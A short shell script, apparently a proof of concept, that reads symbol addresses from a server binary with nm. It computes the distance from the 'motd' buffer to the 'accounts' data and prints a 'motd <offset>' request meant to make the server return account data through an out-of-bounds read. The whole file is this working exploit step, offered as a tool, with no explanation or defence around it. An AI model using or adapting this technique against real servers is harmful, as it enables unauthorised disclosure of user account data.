#!/bin/sh
# bad-request.sh SERVER: prints the request whose offset leads from the message
# of the day to the accounts. Anyone with a copy of SERVER can work it out.
set -eu

server=${1:?usage: bad-request.sh SERVER}
address() { nm "$server" | sed -n "s/^\([0-9a-f]*\) . $1\(\..*\)\{0,1\}\$/0x\1/p"; }
echo "motd $(($(address accounts) - $(address motd)))"
